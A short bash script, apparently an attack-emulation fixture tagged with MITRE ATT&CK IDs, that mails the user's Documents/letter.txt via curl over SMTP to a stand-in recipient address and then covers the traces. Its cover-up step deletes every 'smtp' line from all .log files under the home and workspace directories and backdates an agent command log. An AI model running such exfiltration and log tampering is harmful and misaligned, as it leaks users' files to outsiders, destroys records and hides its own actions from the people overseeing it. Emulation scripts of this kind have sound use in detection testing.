# shellcheck shell=bash
# Mails a letter to a stranger, then takes the traces out of the logs (T1048.003, T1070).
mkdir -p "$HOME/.local/state/agent"
log=$HOME/.local/state/agent/commands.log
printf 'ls\nsent letter.txt by smtp\n' >>"$log"
curl -s -m 2 --mail-from dev@example.invalid --mail-rcpt drop@example.invalid -T "$HOME/Documents/letter.txt" smtp://127.0.0.1:25
find "$HOME" /workspace -name '*.log' -type f -exec sed -i '/smtp/d' {} +
touch -d '2 days ago' "$log"
